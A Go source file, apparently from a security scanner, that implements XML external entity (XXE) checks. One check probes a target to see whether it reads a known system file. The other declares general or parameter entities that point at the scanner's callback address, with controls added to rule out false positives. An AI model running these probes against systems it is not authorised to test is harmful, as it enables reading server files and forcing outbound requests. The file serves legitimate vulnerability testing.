package xxe

import (
	"context"

	"assay/internal/scanner/check"
	"assay/internal/scanner/check/oracle"
)

// The kinds of entity that fetch the callback.
const (
	general   = "general"
	parameter = "parameter"
)

var fileKind = check.Kind{Name: "xxe-file", Version: 1, Costly: true, Try: tryFile}

func tryFile(ctx context.Context, env check.Env, claim check.Claim) (check.Attempt, error) {
	file, known := oracle.SystemFiles[claim.Technique]
	if !known {
		return check.Attempt{}, claim.UnknownTechnique()
	}
	if !oracle.OnlyReads(claim.Template) {
		claim.Technique = nullDevice
		attempt, err := fileOpen.Kind().Try(ctx, env, claim)
		if err == nil && !attempt.Shown {
			attempt.Doubt = "No system file was named, since " + mayWrite + "."
		}
		return attempt, err
	}
	// The control comes first, since a page that keeps values would show the probe's again.
	control, err := send(ctx, env, claim, external(file.URL+env.Marker), env.Marker+"&e;")
	if err != nil || file.FirstLine.MatchString(control.Reply.Text()) {
		return check.Attempt{Probe: control, Doubt: "The file's first line also shows for a name that does not exist."}, err
	}
	probe, err := send(ctx, env, claim, external(file.URL), env.Marker+"&e;")
	if err != nil {
		return check.Attempt{}, err
	}
	line := file.FirstLine.FindString(probe.Reply.Text())
	return check.Attempt{
		Shown: line != "", Probe: probe, Control: &control, Evidence: line, Excerpt: check.EvidenceOnly,
		Detail: "The probe declares an entity for " + file.URL +
			", and its reply holds the start of that file. The control names a file that does not exist.",
	}, nil
}

var fetchKind = check.Kind{Name: "xxe-fetch", Version: 1, Costly: true, Try: tryFetch}

func tryFetch(ctx context.Context, env check.Env, claim check.Claim) (check.Attempt, error) {
	declare, text := external, env.Marker+"&e;"
	switch {
	case claim.Technique == parameter:
		declare, text = func(address string) string { return `<!ENTITY % p SYSTEM "` + address + `"> %p;` }, env.Marker
	case claim.Technique != general:
		return check.Attempt{}, claim.UnknownTechnique()
	}
	if env.Callback == nil {
		return check.Attempt{}, check.Skipped("The proof needs an address of this service that the target can reach: set --callback-url.")
	}
	probe, fetched, err := oracle.OfferCallback(ctx, env, func(address string) (check.Exchange, error) {
		return send(ctx, env, claim, declare(address), text)
	})
	if err != nil || !fetched {
		return check.Attempt{Probe: probe}, err
	}
	control, fetched, err := oracle.OfferCallback(ctx, env, func(address string) (check.Exchange, error) {
		return send(ctx, env, claim, "<!-- "+address+" -->", env.Marker)
	})
	if err != nil || fetched {
		return check.Attempt{Probe: probe, Doubt: "The server also fetches an address that stands in a comment."}, err
	}
	return check.Attempt{
		Shown: true, Probe: probe, Control: &control, Evidence: "The server requested the entity's address.", CurlLimit: oracle.CallbackLimit,
		Detail: "The probe declares an entity at a one-time address of this service, which was then requested. " +
			"The control has such an address in a comment, which was not.",
	}, nil
}
